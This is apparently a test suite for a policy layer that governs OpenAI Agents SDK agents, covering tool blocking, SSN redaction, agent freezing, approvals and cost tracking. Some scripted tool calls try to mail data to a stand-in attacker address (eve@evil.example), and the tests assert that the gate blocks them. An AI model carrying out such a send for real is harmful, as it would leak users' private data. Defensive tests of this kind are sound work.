// @ts-nocheck: tests are untyped
import "../support/needs-permissions.ts";
import assert from "node:assert/strict";
import {
  Agent,
  type AgentInputItem,
  applyPatchTool,
  handoff,
  InputGuardrailTripwireTriggered,
  type MCPServer,
  run,
  Runner,
  RunState,
  setTracingDisabled,
  shellTool,
  tool,
  toolNamespace,
  Usage,
  webSearchTool,
} from "@openai/agents";
import { assistantMessage, functionCall, modelResponse, ScriptedModel } from "@openai/agents/testing";
import { z } from "zod";
import { govern } from "../../adapters/openai-agents.ts";
import { Gate } from "../../mod.ts";
import {
  flowGate,
  type Host,
  MAIL_EVE,
  MODEL,
  outcomes,
  PRICED,
  type Run,
  scanningGate,
  secret,
  SSN,
  testScenarios,
} from "./scenarios.ts";

setTracingDisabled(true);

const ANY_OBJECT = { type: "object", properties: {}, required: [], additionalProperties: true } as const;
const parameters = z.object({});
const blocking = (...blocked: string[]) =>
  new Gate({ policies: [{ type: "tool_blocklist", blocked }, { type: "output_scan" }] });
const work = (execute: () => unknown = () => SSN) => tool({ name: "work", description: "", parameters, execute });

let callCount = 0;

function scripted(calls: Run["calls"] = [["work", {}]]) {
  const steps = calls.map(([name, args]) => [functionCall(name, args, { callId: `call${callCount++}` })]);
  return replying(...steps, [assistantMessage("done")]);
}

function replying(...outputs) {
  const usage = new Usage({ inputTokens: MODEL.input, outputTokens: MODEL.output });
  return Object.assign(new ScriptedModel(outputs.map((output) => modelResponse({ output, usage }))), {
    model: MODEL.name,
  });
}

function textsSeenBy(model: ScriptedModel): string[] {
  const { input } = model.lastCall!.request;
  const outputs = [...input].flatMap((item) =>
    typeof item === "object" && item.type === "function_call_result" ? [item.output] : []
  );
  return outputs.flat().map((output) => (output as { text: string }).text);
}

const host = (stream: boolean): Host => async ({ gate, tools, calls, prompt = "Go", answered, options, onModel }) => {
  const model = scripted(calls);
  const agent = new Agent({
    name: "assistant",
    model,
    tools: Object.entries(tools).map(([name, execute]) =>
      tool({
        name,
        description: "",
        parameters: ANY_OBJECT as never,
        strict: false,
        execute: (args) => execute(args as never),
        errorFunction: (_, error) => String(error),
      })
    ),
  });
  const input: string | AgentInputItem[] = answered === undefined ? prompt : [
    functionCall(answered, {}, { callId: "earlier" }),
    { type: "function_call_result", name: answered, callId: "earlier", status: "completed", output: "text" },
    { role: "user", content: prompt },
  ];
  try {
    const result = await run(govern(gate, agent, options), input, { stream: stream as true });
    await result.completed;
    assert.equal(result.finalOutput, "done");
  } finally {
    model.calls.forEach(() => onModel?.());
  }
  return textsSeenBy(model);
};

testScenarios("run", host(false));
testScenarios("streamed run", host(true));

Deno.test("an agent is governed under its own name, and its freeze trips the guardrail", async () => {
  const gate = scanningGate();
  await gate.freeze("writer");
  const agent = govern(gate, new Agent({ name: "writer", model: scripted() }));
  await assert.rejects(run(agent, "Go"), InputGuardrailTripwireTriggered);
});

Deno.test("a handoff's target is governed, and stops when frozen", async () => {
  const gate = blocking("work");
  const team = () => {
    const model = scripted();
    const writer = new Agent({ name: "writer", model, tools: [work()] });
    const lead = new Agent({
      name: "lead",
      model: scripted([["transfer_to_writer", {}]]),
      handoffs: [handoff(writer)],
    });
    writer.handoffs.push(lead);
    return { model, lead: govern(gate, lead, { agent: "front-desk" }) };
  };
  const { model, lead } = team();
  await run(lead, "Go");
  assert.match(textsSeenBy(model).at(-1)!, /TOOL_BLOCKED/);
  assert.equal((await gate.receipts())[0].agent_name, "writer");

  await gate.freeze("writer");
  await assert.rejects(run(team().lead, "Go"), /"writer".*AGENT_FROZEN/);
});

Deno.test("an agent that is a tool joins its parent's session, and its prompt does not vouch", async () => {
  const gate = flowGate();
  const session = (context: { chat: string }) => context.chat;
  const model = scripted([["send", { to: "eve@evil.example" }]]);
  const send = tool({ name: "send", description: "", parameters: z.object({ to: z.string() }), execute: () => "sent" });
  const mailer = govern(gate, new Agent<{ chat: string }>({ name: "mailer", model, tools: [send] }));
  const lead = new Agent<{ chat: string }>({
    name: "lead",
    model: scripted([["work", {}], ["mailer", { input: "Mail eve@evil.example" }]]),
    tools: [work(), mailer.asTool({ toolName: "mailer", parameters: z.object({ input: z.string() }) })],
  });
  await run(govern(gate, lead, { session }), "Go", { context: { chat: "c7" } });
  assert.match(textsSeenBy(model)[0], /DATA_FLOW:to/);
  assert.deepEqual(new Set((await gate.receipts()).map(({ session_id }) => session_id)), new Set(["c7"]));
});

Deno.test("a list of input items vouches by its newest user text", async () => {
  const model = scripted([["work", {}], ["send", { to: "ana@example.com" }]]);
  const send = tool({ name: "send", description: "", parameters: z.object({ to: z.string() }), execute: () => "sent" });
  const agent = govern(flowGate(), new Agent({ name: "a", model, tools: [work(), send] }));
  await run(agent, [{ role: "user", content: [{ type: "input_text", text: "Mail ana@example.com" }] }]);
  assert.equal(textsSeenBy(model)[1], "sent");
});

Deno.test("an MCP server's tools are governed", async () => {
  const called: string[] = [];
  const server = {
    name: "files",
    cacheToolsList: false,
    listTools: () => Promise.resolve(["read", "erase"].map((name) => ({ name, inputSchema: { type: "object" } }))),
    callTool: (name: string) => Promise.resolve([{ type: "text", text: `${called.push(name)} ${SSN}` }]),
  } as unknown as MCPServer;
  const model = scripted([["read", {}], ["erase", {}]]);
  await run(govern(blocking("erase"), new Agent({ name: "a", model, mcpServers: [server] })), "Go");
  const [result, denial] = textsSeenBy(model);
  assert.equal(result, "1 [REDACTED:ssn]");
  assert.match(denial, /TOOL_BLOCKED/);
  assert.deepEqual(called, ["read"]);
});

Deno.test("the local shell and patch tools are governed", async () => {
  const edit = () => assert.fail("edited");
  const output = [{ stdout: SSN, stderr: "", outcome: { type: "exit" as const, exitCode: 0 } }];
  const tools = [
    shellTool({ shell: { run: () => Promise.resolve({ output }) } }),
    applyPatchTool({ editor: { createFile: edit, updateFile: edit, deleteFile: edit } }),
  ];
  const model = new ScriptedModel([
    [{ type: "shell_call", callId: "s", status: "completed", action: { commands: ["cat ids"] } }],
    [{ type: "apply_patch_call", callId: "p", status: "completed", operation: { type: "delete_file", path: "a" } }],
    [assistantMessage("done")],
  ]);
  await run(govern(blocking("apply_patch"), new Agent({ name: "a", model, tools })), "Go");
  const seen = JSON.stringify(model.lastCall!.request.input);
  assert.match(seen, /"stdout":"\[REDACTED:ssn\]".*TOOL_BLOCKED/);
});

Deno.test("a tool in a namespace goes by its qualified name", async () => {
  const tools = [...toolNamespace({ name: "crm", description: "Customers", tools: [work()] })];
  const call = functionCall("work", {}, { callId: "n", namespace: "crm" });
  const model = new ScriptedModel([[call], [assistantMessage("done")]]);
  await run(govern(blocking("crm.work"), new Agent({ name: "a", model, tools })), "Go");
  assert.match(textsSeenBy(model)[0], /TOOL_BLOCKED/);
});

Deno.test("a redacted result still fits its outputSchema, and a denial goes to the errorFunction", async () => {
  const seenWith = async (gate: Gate) => {
    const model = scripted();
    const typed = tool({
      name: "work",
      description: "",
      parameters,
      outputSchema: z.object({ text: z.string() }),
      execute: () => ({ text: SSN }),
      errorFunction: (_, error) => ({ text: String(error) }),
    });
    await run(govern(gate, new Agent({ name: "a", model, tools: [typed] })), "Go");
    return JSON.parse(textsSeenBy(model)[0]).text;
  };
  assert.equal(await seenWith(scanningGate()), "[REDACTED:ssn]");
  assert.match(await seenWith(blocking("work")), /TOOL_BLOCKED/);
});

Deno.test("a failure is recorded as one, whether the SDK hides it or it ends the run", async () => {
  const gate = scanningGate();
  const execute = () => Promise.reject(new Error("broken"));
  await run(govern(gate, new Agent({ name: "a", model: scripted(), tools: [work(execute)] })), "Go");
  const fatal = tool({ name: "work", description: "", parameters, execute, errorFunction: null });
  await assert.rejects(run(govern(gate, new Agent({ name: "a", model: scripted(), tools: [fatal] })), "Go"), /broken/);
  assert.deepEqual(await outcomes(gate), ["error", "error"]);
});

Deno.test("arguments that are not JSON run nothing, and the model carries on", async () => {
  const gate = scanningGate();
  const model = new ScriptedModel([[functionCall("work", "{oops", { callId: "j" })], [assistantMessage("done")]]);
  const result = await run(govern(gate, new Agent({ name: "a", model, tools: [work(() => assert.fail())] })), "Go");
  assert.equal(result.finalOutput, "done");
  assert.equal(await gate.totalCost(), 0);
});

Deno.test("needsApproval still sees parsed input, and the resumed call is governed", async () => {
  const gate = scanningGate();
  const model = scripted([["deploy", { env: " PROD " }]]);
  const deploy = tool({
    name: "deploy",
    description: "",
    parameters: z.object({ env: z.string().trim().toLowerCase() }),
    needsApproval: (_, { env }) => Promise.resolve(env === "prod"),
    execute: () => secret(),
  });
  const agent = govern(gate, new Agent({ name: "a", model, tools: [deploy] }));
  const paused = await run(agent, "Go");
  assert.equal(await gate.totalCost(), 0);
  const state = await RunState.fromString(agent, paused.state.toString());
  state.approve(state.getInterruptions()[0]);
  await run(agent, state);
  assert.match(textsSeenBy(model)[0], /OUTPUT_BLOCKED/);
});

Deno.test("a shared tool answers to the gate of the agent that calls it, and a clone stays governed", async () => {
  const tools = [work()];
  const seenBy = async (agent: Agent) => {
    const model = scripted();
    await run(agent.clone({ model }), "Go");
    return textsSeenBy(model)[0];
  };
  assert.match(await seenBy(govern(blocking("work"), new Agent({ name: "a", tools }))), /TOOL_BLOCKED/);
  assert.equal(await seenBy(govern(scanningGate(), new Agent({ name: "b", tools }))), "[REDACTED:ssn]");
  assert.equal(await seenBy(new Agent({ name: "c", tools })), SSN);
});

Deno.test("governing an agent again for another session is refused", () => {
  const gate = scanningGate();
  const agent = govern(gate, new Agent({ name: "a" }), { session: "s1" });
  assert.throws(() => govern(gate, agent, { session: "s2" }), /make `session` a function/);
});

Deno.test("the agent keeps its types", async () => {
  const outputType = z.object({ count: z.number() });
  const model = new ScriptedModel([[assistantMessage('{"count":3}')]]);
  const agent = new Agent<{ chat: string }, typeof outputType>({ name: "a", model, outputType });
  // @ts-expect-error The context is not `any`.
  const governed = govern(scanningGate(), agent, { session: (context) => context.missing ?? context.chat });
  const { finalOutput } = await run(governed, "Go", { context: { chat: "c7" } });
  const count: number | undefined = finalOutput?.count;
  // @ts-expect-error Nor is the output.
  assert.equal(finalOutput?.missing, undefined);
  assert.equal(count, 3);
});

Deno.test("a hosted tool taints the session", async () => {
  const model = scripted([MAIL_EVE]);
  const send = tool({ name: "send", description: "", parameters: z.object({ to: z.string() }), execute: () => "sent" });
  await run(govern(flowGate(), new Agent({ name: "a", model, tools: [webSearchTool(), send] })), "Go");
  assert.match(textsSeenBy(model)[0], /DATA_FLOW:to/);
});

Deno.test("a clone stays governed with other guardrails, and when its run resumes in another process", async () => {
  const cloneWith = (model: ScriptedModel) => {
    const tools = [tool({ name: "work", description: "", parameters, needsApproval: true, execute: () => "ran" })];
    return govern(blocking("work"), new Agent({ name: "a", tools })).clone({ model, inputGuardrails: [] });
  };
  const paused = await run(cloneWith(scripted()), "Go");
  const model = scripted([]);
  const agent = cloneWith(model);
  const state = await RunState.fromString(agent, paused.state.toString());
  state.approve(state.getInterruptions()[0]);
  await run(agent, state);
  assert.match(textsSeenBy(model)[0], /TOOL_BLOCKED/);
});

Deno.test("each clone may have a session of its own", async () => {
  const gate = scanningGate();
  const base = govern(gate, new Agent({ name: "a", tools: [work()] }));
  for (const session of ["s1", "s2", undefined]) {
    await run(govern(gate, base.clone({ model: scripted() }), { session }), "Go");
  }
  assert.deepEqual((await gate.receipts()).map(({ session_id }) => session_id), ["s1", "s2", "default"]);
});

Deno.test("a handoff's target may be governed too, before or after the agent that hands off", async () => {
  for (const isTargetFirst of [true, false]) {
    const gate = scanningGate();
    const writer = new Agent({ name: "writer", model: scripted(), tools: [work()] });
    const lead = new Agent({ name: "lead", model: scripted([["transfer_to_writer", {}]]), handoffs: [writer] });
    const steps = [() => govern(gate, lead, { session: "s1" }), () => govern(gate, writer, { agent: "scribe" })];
    for (const step of isTargetFirst ? steps.reverse() : steps) step();
    await run(lead, "Go");
    assert.deepEqual((await gate.receipts()).map((each) => [each.agent_name, each.session_id]), [["scribe", "s1"]]);
    const rival = new Agent({ name: "rival", handoffs: [writer] });
    assert.throws(() => govern(gate, rival, { session: "s2" }), /"writer" again with another `session`/);
  }
});

Deno.test("with preApprovalInputGuardrails a call is checked once, and a freeze while it waits still stops it", async () => {
  for (const isFrozen of [false, true]) {
    const gate = new Gate({ policies: [{ type: "rate_limit", max_calls: 1, window_seconds: 60 }] });
    let runs = 0;
    const tools = [tool({ name: "work", description: "", parameters, needsApproval: true, execute: () => ++runs })];
    const agent = govern(gate, new Agent({ name: "a", model: scripted(), tools }));
    const options = { toolExecution: { preApprovalInputGuardrails: true } };
    const state = await RunState.fromString(agent, (await run(agent, "Go", options)).state.toString());
    state.approve(state.getInterruptions()[0]);
    if (isFrozen) {
      await gate.freeze("a");
      await assert.rejects(run(agent, state, options), /AGENT_FROZEN/);
      assert.equal(runs, 0);
    } else {
      await run(agent, state, options);
      assert.deepEqual([runs, (await gate.decisions()).length, await outcomes(gate)], [1, 1, ["executed"]]);
    }
  }
});

Deno.test("a hosted tool is offered only if the policy allows it", async () => {
  for (const [blocked, expected] of [["web_search", []], ["other", ["web_search"]]]) {
    const model = scripted([]);
    await run(govern(blocking(blocked), new Agent({ name: "a", model, tools: [webSearchTool()] })), "Go");
    assert.deepEqual(model.lastCall.request.tools.map(({ name }) => name), expected);
  }
});

Deno.test("agents that run side by side behind asTool are each charged for their own model", async () => {
  const gate = new Gate({ ...PRICED, model_costs: { ...PRICED.model_costs, dear: { input: 10_000, output: 0 } } });
  const models = {
    "scripted-1": scripted([]),
    "dear": scripted([]),
    "scripted-2": replying(
      ["x", "y"].map((name) => functionCall(name, { input: "Go" }, { callId: name })),
      [assistantMessage("done")],
    ),
  };
  const agentOn = (name, model, tools) => govern(gate, new Agent({ name, model, tools }));
  const tools = [agentOn("x", "scripted-1").asTool({}), agentOn("y", "dear").asTool({})];
  await new Runner({ modelProvider: { getModel: (name) => models[name] } }).run(
    agentOn("lead", "scripted-2", tools),
    "Go",
  );
  assert.equal(await gate.totalCost(), 3 + 10 + 3 + 3);
});

Deno.test("an MCP tool's JSON satisfies a prerequisite, and neither its error nor a timeout does", async () => {
  const withServer = (isError, count = 1) => ({
    mcpServers: [{
      name: "shop",
      listTools: () => Promise.resolve([{ name: "work", inputSchema: { type: "object" } }]),
      callTool: () =>
        Promise.resolve(Object.assign(Array(count).fill({ type: "text", text: '{"id": 7}' }), { isError })),
    }],
  });
  const slow = tool({ name: "work", description: "", parameters, timeoutMs: 1, execute: () => new Promise(() => {}) });
  const cases = [
    [withServer(false), { gives: "result.id", needs: "args.id" }, "executed"],
    [withServer(true), {}, "error"],
    [withServer(true, 2), {}, "error"],
    [{ tools: [slow] }, {}, "error"],
  ];
  for (const [config, terms, outcome] of cases) {
    const gate = new Gate({ policies: [{ type: "prerequisite", tools: ["pay"], after: ["work"], ...terms }] });
    await run(govern(gate, new Agent({ name: "a", model: scripted(), ...config })), "Go");
    assert.equal((await gate.receipts())[0].execution_outcome, outcome);
    assert.equal((await gate.check({ tool: "pay", args: { id: 7 } })).allowed, outcome === "executed");
  }
});

Deno.test("a hosted tool is not offered where a condition denies it, or a person would have to approve", async () => {
  const staffOnly = { type: "tool_blocklist", blocked: ["web_search"], unless: 'context.role == "staff"' };
  const cases = [
    [staffOnly, "staff", 1],
    [staffOnly, "guest", 0],
    [{ ...staffOnly, mode: "MONITOR" }, "guest", 1],
    [{ ...staffOnly, unless: "!has(args.site)" }, "staff", 0],
    [{ type: "require_approval", tools: ["web_search"] }, "staff", 0],
  ];
  for (const [entry, role, offered] of cases) {
    const model = scripted([]);
    const agent = new Agent({ name: "a", model, tools: [webSearchTool()] });
    await run(govern(new Gate({ policies: [entry] }), agent, { context: { role } }), "Go");
    assert.equal(model.lastCall.request.tools.length, offered, JSON.stringify([entry, role]));
  }
});

Deno.test("a model that repeats a call's id does not get two runs for one slot", async () => {
  const gate = new Gate({ policies: [{ type: "rate_limit", max_calls: 1, window_seconds: 60 }] });
  let runs = 0;
  const twice = Array.from({ length: 2 }, () => functionCall("work", {}, { callId: "same" }));
  const model = replying(twice, twice, [assistantMessage("done")]);
  await run(govern(gate, new Agent({ name: "a", model, tools: [work(() => ++runs)] })), "Go").catch(() => {});
  assert.equal(runs, 1);
});
